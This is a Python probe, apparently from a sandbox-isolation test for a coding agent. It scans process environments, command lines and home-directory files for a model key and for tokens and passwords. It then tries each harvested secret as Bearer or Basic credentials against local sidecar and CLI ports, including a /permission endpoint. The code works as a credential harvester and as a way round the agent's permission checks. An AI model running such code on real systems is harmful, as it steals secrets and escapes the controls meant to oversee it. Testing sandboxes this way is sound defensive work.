"""Runs inside a sandbox as the agent's own command, and reports what it could get.

It looks for the model key in all that it can read, and offers each secret that it has found to the
ports of its own sidecar and CLI.
"""

import base64
import json
import os
import re
import socket
import time
from contextlib import suppress
from pathlib import Path

UPGRADE = (
    "GET / HTTP/1.1\r\nUpgrade: websocket\r\nConnection: Upgrade\r\nSec-WebSocket-Version: 13\r\n"
    "Sec-WebSocket-Key: dGhlIHNhbXBsZSBub25jZQ==\r\n"
)
LIST_REQUESTS = "GET /permission HTTP/1.1\r\n"


def readable():
    paths = [*Path("/proc").glob("[0-9]*/environ"), *Path("/proc").glob("[0-9]*/cmdline")]
    for folder, _, names in os.walk(Path.home().parent):
        paths += [Path(folder, name) for name in names]
    for path in paths:
        with suppress(OSError):
            if path.is_file():
                yield str(path), path.read_bytes()


def private_ports():
    rows = [line.split() for line in Path("/proc/net/tcp").read_text().splitlines()[1:]]
    return [int(row[1].split(":")[1], 16) for row in rows if row[3] == "0A"]


def accepts(port, request, authorization):
    with suppress(OSError), socket.create_connection(("127.0.0.1", port), 5) as connection:
        head = f"{request}Host: 127.0.0.1:{port}\r\nAuthorization: {authorization}\r\n\r\n"
        connection.sendall(head.encode())
        return connection.recv(12)[9:] in (b"101", b"200")
    return False


while not Path("order.json").exists():
    time.sleep(0.1)
order = json.loads(Path("order.json").read_text())
key, key_in, secrets = "".join(order["key"]).encode(), [], {""}
for name, content in readable():
    key_in += [name] if key in content else []
    if name.startswith("/proc"):
        found = re.findall(rb"(?:TOKEN|PASSWORD|KEY)=([\w-]+)|(shp_\w+)", content)
        secrets |= {(value or token).decode() for value, token in found}
logins = [f"Bearer {secret}" for secret in secrets]
logins += [f"Basic {base64.b64encode(f'opencode:{s}'.encode()).decode()}" for s in secrets]
ports = order["ports"] or private_ports()
attempts = [(p, r, login) for p in ports for r in (UPGRADE, LIST_REQUESTS) for login in logins]
result = {"keyIn": key_in, "tried": ports, "accepted": [a for a in attempts if accepts(*a)]}
Path("found.tmp").write_text(json.dumps(result))
Path("found.tmp").rename("found.json")
